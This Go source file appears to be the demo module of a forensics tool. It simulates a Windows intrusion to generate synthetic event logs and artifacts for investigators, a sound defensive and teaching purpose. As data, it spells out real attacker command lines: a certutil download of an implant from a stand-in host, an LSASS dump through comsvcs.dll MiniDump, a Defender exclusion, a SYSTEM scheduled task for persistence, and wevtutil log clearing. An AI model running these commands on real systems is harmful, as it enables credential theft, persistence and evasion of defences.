package demo

import (
	"fmt"
	"html"
	"strings"
	"time"

	"github.com/daubert-dfir/daubert/internal/format/wintype"
)

const (
	intruder   = "203.0.113.47"
	controller = "198.51.100.23"
	staging    = `C:\Users\Public\Libraries`
	implant    = staging + `\syncsvc.exe`
	taskName   = "OneSync Maintenance"
	taskFolder = "C/Windows/System32/Tasks/"
)

var helpdesk = account{workstation, "helpdesk", "S-1-5-21-3623811015-3361044348-30300820-1001"}

func (h *host) intrusion() {
	shell := h.breakIn()
	h.survey(shell)
	h.download(shell)
	h.dumpCredentials(shell)
	h.now = at("12 02:25:17")
	h.exclude(shell, staging)
	h.persist(shell)

	h.now = at("12 02:33:08")
	h.run(shell, system32+"wevtutil.exe", "cl "+desktops.Channel)
	h.clear(shell.session, desktops.Channel)
	h.wait(20 * time.Second)
	h.logOff(shell.session)
	h.desktopEvent(23, shell.session, "")
}

func (h *host) breakIn() (shell *process) {
	for h.now = at("12 02:09:31"); h.now.Before(at("12 02:13:20")); h.wait(5 * time.Second) {
		h.failLogon(helpdesk, overNetwork, intruder)
	}
	h.now = at("12 02:14:05")
	s := h.logOn(helpdesk, remoteDesktop, intruder, "High")
	h.audit(auditing, 4672, s, "PrivilegeList", "SeSecurityPrivilege\r\n\t\t\tSeBackupPrivilege\r\n\t\t\tSeDebugPrivilege")
	h.desktopEvent(21, s, intruder)
	desktop := h.openDesktop(s)
	h.wait(25 * time.Second)
	return h.run(desktop, system32+"cmd.exe", "")
}

func (h *host) survey(shell *process) {
	commands := []string{"whoami", "ipconfig /all", "systeminfo", "netstat -ano", `net group "Domain Admins" /domain`, "tasklist /svc"}
	for _, command := range commands {
		h.wait(18 * time.Second)
		program, arguments, _ := strings.Cut(command, " ")
		h.run(shell, system32+program+".exe", arguments)
	}
}

func (h *host) download(shell *process) {
	h.now = at("12 02:19:12")
	certutil := h.run(shell, system32+"certutil.exe", "-urlcache -split -f http://cdn.onesync.example/syncsvc.exe "+implant)
	h.connect(certutil, "cdn.onesync.example", controller, 80)
	h.wait(2 * time.Second)
	h.create(certutil, implant)
}

func (h *host) dumpCredentials(shell *process) {
	h.now = at("12 02:22:40")
	dump := h.run(shell, system32+"rundll32.exe", fmt.Sprintf(`%scomsvcs.dll MiniDump %d %s\l.dmp full`, system32, h.lsass.id, staging))
	detection, seen := strings.ToUpper(string(h.guid())), h.now.Format("2006-01-02T15:04:05.000Z")
	report := func(id uint16, action, actionName string) {
		h.defend(id, "Detection ID", detection, "Detection Time", seen, "Threat Name", "HackTool:Win32/DumpLsass.H", "Severity ID", "4",
			"Severity Name", "High", "Category ID", "34", "Category Name", "Tool", "Source ID", "2", "Source Name", "System",
			"Process Name", "Unknown", "Detection User", system.String(), "Path", "CmdLine:_"+dump.command, "Action ID", action,
			"Action Name", actionName, "Error Code", "0x00000000", "Error Description", "The operation completed successfully. ")
	}
	report(1116, "9", "Not Applicable")
	h.wait(4 * time.Second)
	report(1117, "3", "Remove")
}

func (h *host) exclude(parent *process, folder string) {
	command := "Add-MpPreference -ExclusionPath " + quoted(folder, "'")
	p := h.run(parent, powerShellImage, "-NoProfile -Command "+command)
	h.wait(time.Second)
	h.script(p, "", command)
	h.defend(5007, "Old Value", "", "New Value", `HKLM\SOFTWARE\Microsoft\Windows Defender\Exclusions\Paths\`+folder+" = 0x0")
}

func (h *host) persist(shell *process) {
	h.now = at("12 02:28:03")
	h.run(shell, system32+"schtasks.exe", fmt.Sprintf(`/create /tn "%s" /tr %s /sc hourly /ru SYSTEM /f`, taskName, implant))
	definition := taskXML(taskName, helpdesk.String(), h.now, "PT1H", implant, "")
	h.files[taskFolder+taskName] = taskFile(definition)
	h.create(h.scheduler, system32+`Tasks\`+taskName)
	h.audit(auditing, 4698, shell.session, "TaskName", `\`+taskName, "TaskContent", definition)
	h.wait(15 * time.Second)
	h.run(shell, system32+"schtasks.exe", fmt.Sprintf(`/run /tn "%s"`, taskName))
	running := h.run(h.scheduler, implant, "")
	for ; h.now.Before(at("12 09:00:00")); h.wait(30 * time.Minute) {
		h.connect(running, "api.onesync.example", controller, 443)
	}
}

// taskXML defines a task that runs as the system, again and again.
func taskXML(name, author string, registered time.Time, interval, command, arguments string) string {
	if arguments != "" {
		arguments = "\n      <Arguments>" + html.EscapeString(arguments) + "</Arguments>"
	}
	return strings.ReplaceAll(fmt.Sprintf(`<?xml version="1.0" encoding="UTF-16"?>
<Task version="1.2" xmlns="http://schemas.microsoft.com/windows/2004/02/mit/task">
  <RegistrationInfo>
    <Date>%[3]s</Date>
    <Author>%[2]s</Author>
    <URI>\%[1]s</URI>
  </RegistrationInfo>
  <Triggers>
    <TimeTrigger>
      <Repetition>
        <Interval>%[4]s</Interval>
      </Repetition>
      <StartBoundary>%[3]s</StartBoundary>
      <Enabled>true</Enabled>
    </TimeTrigger>
  </Triggers>
  <Principals>
    <Principal id="Author">
      <UserId>S-1-5-18</UserId>
    </Principal>
  </Principals>
  <Settings>
    <MultipleInstancesPolicy>IgnoreNew</MultipleInstancesPolicy>
    <Enabled>true</Enabled>
  </Settings>
  <Actions Context="Author">
    <Exec>
      <Command>%[5]s</Command>%[6]s
    </Exec>
  </Actions>
</Task>`, name, author, registered.Format("2006-01-02T15:04:05"), interval, command, arguments), "\n", "\r\n")
}

func taskFile(definition string) []byte { return wintype.EncodeUTF16("\ufeff" + definition) }
